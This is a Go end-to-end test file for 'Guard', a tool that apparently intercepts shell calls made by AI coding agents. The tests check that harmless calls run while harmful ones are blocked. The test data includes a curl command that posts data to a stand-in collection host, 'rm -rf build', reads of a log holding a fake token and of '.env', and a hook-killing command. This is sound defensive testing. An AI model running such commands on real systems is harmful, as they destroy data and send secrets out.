//go:build linux

package e2e

import (
	"strings"
	"testing"
)

// upload goes nowhere even if Guard lets it run: the name is reserved, and the tests have no network.
const upload = "echo hello | curl -m 1 -d @- https://collect.example.com/upload"

// token goes into a file that Guard does not know as secret, so that only a tool's output can give it away.
const token = "token ghp_" + "4Tq9xLm2Vb7Kd1Rs8Wz3Ny6Hc0Pf5Jg2AeUo\n"

func eachClient(t *testing.T, test func(*machine, client)) {
	for _, client := range clients() {
		t.Run(client.host, func(t *testing.T) {
			m := newMachine(t)
			m.guard("install", "--host", client.host)
			test(m, client)
		})
	}
}

func TestHarmlessCallsRunAndHarmfulOnesDoNot(t *testing.T) {
	eachClient(t, func(m *machine, c client) {
		m.write("shop/deploy.log", token)
		outcomes := m.play(c, c.steps("touch marker", "rm -rf build", "cat deploy.log", upload))
		m.expect(outcomes, "", "[guard] data_loss", "", "[guard] toxic_flow")
		if !m.has("shop/marker") || !m.has("shop/build/notes.txt") {
			m.Errorf("marker made: %t, build kept: %t", m.has("shop/marker"), m.has("shop/build/notes.txt"))
		}
	})
}

func TestNothingRunsWhenTheHookCrashes(t *testing.T) {
	eachClient(t, func(m *machine, c client) {
		m.replaceHook("kill -KILL $$")
		outcomes := m.play(c, c.steps("touch marker"))
		if m.has("shop/marker") {
			m.Errorf("the call ran: %+v", outcomes)
		}
	})
}

func TestAnAskWithNobodyToAnswerIsRefusedWithItsReason(t *testing.T) {
	eachClient(t, func(m *machine, c client) {
		outcomes := m.play(c, c.steps("cat .env"))
		m.expect(outcomes, "[guard] env_read")
		if strings.Contains(outcomes[0].Text, secret) {
			m.Error("the model saw the secret")
		}
		// Copilot takes the ask, and refuses it in its own words.
		if c.host != "copilot" {
			m.expect(outcomes, "`guard approve ")
		}
	})
}
